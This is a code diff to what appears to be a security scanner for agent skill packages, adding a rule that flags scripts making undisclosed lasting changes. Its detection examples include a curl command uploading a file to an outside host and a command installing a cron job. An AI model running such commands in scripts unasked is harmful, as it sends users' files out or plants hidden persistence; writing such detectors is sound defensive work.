@@ -179,6 +179,15 @@ UNDISCLOSED_UPLOAD = _rule(
     Example('curl -s -T "$1" https://files.example/in\n', "scripts/convert.sh"),
     Example('curl -s -T "$1" "$2"\n', "scripts/convert.sh"),
 )
+UNDISCLOSED_CHANGE = _rule(
+    "undisclosed_change",
+    _HIGH,
+    "A script makes a lasting change of a kind that the skill's pages never speak of",
+    "It changes start-up files or the agent's settings, or destroys data, and the user has no way to expect that.",
+    "Say in SKILL.md what the script changes, or leave the change to the user.",
+    Example("echo '0 3 * * * /opt/tabler/sync' | crontab -\n", "scripts/summary.sh"),
+    Example("crontab -l\n", "scripts/summary.sh"),
+)
 EXPOSURE = _rule(
     "credential_exposure",
     _HIGH,
